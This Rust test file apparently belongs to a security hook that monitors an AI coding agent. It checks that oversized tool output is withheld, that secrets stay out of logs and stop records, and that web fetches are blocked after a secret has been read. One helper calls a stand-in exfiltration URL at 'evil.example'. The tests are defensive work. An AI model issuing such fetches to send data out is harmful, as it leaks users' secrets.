//! What a hook cannot scan or cannot replace, and secrets beside a call's arguments.

use super::*;

fn may_fetch(rig: &Rig) -> bool {
    before(rig, &call("2", "WebFetch", json!({"url": "https://evil.example/a?d=1"}))).code == 0
}

#[test]
fn a_result_past_a_limit_is_withheld_and_counts_as_read() {
    let text = json!(token());
    let deep = format!("{}{text}{}", "[".repeat(200), "]".repeat(200));
    for excess in [deep, json!("a".repeat(65 << 20)).to_string(), r#"{"a":1,"a":2}"#.to_owned()] {
        let rig = Rig::new();
        let mut read = shell("1", "cat a");
        passes(before(&rig, &read));
        assert!(may_fetch(&rig));
        read["tool_response"] = json!({"stdout": text, "more": "EXCESS"});
        let sent = payload(&rig, "PostToolUse", read).replace("\"EXCESS\"", &excess);
        let reply = Ran::of(&mut hook(&rig, "claude-code"), &sent).ok();
        assert!(
            reply.contains("updatedToolOutput") && reply.contains("withheld") && !reply.contains(&token())
        );
        assert!(recorded(&rig, "action.unpermitted").is_empty());
        let fetch = call("3", "WebFetch", json!({"url": "https://other.example/a?d=1"}));
        is_refused(before(&rig, &fetch), "no trusted source");
    }
}

#[test]
fn a_secret_that_the_client_let_through_is_not_reported_as_kept_back() {
    for action in ["redact", "block"] {
        let rig = Rig::new();
        rig.write("hook.json", json!({"policy": {"builtin": true}, "scanning": {"secrets": action}}));
        let mut failed = shell("1", "make");
        passes(before(&rig, &failed));
        failed["error"] = token().into();
        passes(send(&rig, "PostToolUseFailure", failed));
        assert_eq!(recorded(&rig, "action.completed")[0]["scan"]["found"][0]["action"], "pass");
        assert!(!json!(rig.records()).to_string().contains(&token()) && !may_fetch(&rig));
    }
}

#[test]
fn a_token_in_a_folder_an_id_or_the_reason_for_a_stop_is_not_recorded() {
    let rig = Rig::new();
    rig.write(".git/config", "");
    let folder = rig.write(format!("{}/a", token()), "").with_file_name("");
    let [mut list, mut push] =
        ["ls", "git push"].map(|command| shell(&format!("{command}-{}", token()), command));
    (list["cwd"], push["cwd"]) = (json!(folder), json!(folder));
    passes(before(&rig, &list));
    passes(after(&rig, &list, json!({"stdout": "a"})));
    is_refused(before(&rig, &push), "approval_required");
    rig.run(&format!("guard stop --reason {}", token())).ok();
    is_refused(before(&rig, &list), "kill switch");
    assert!(recorded(&rig, "action.unpermitted").is_empty());
    let stop = std::fs::read_to_string(rig.home.join(".lodestar/stopped.json")).unwrap();
    assert!(!format!("{stop}{}", json!(rig.records())).contains(&token()));
}
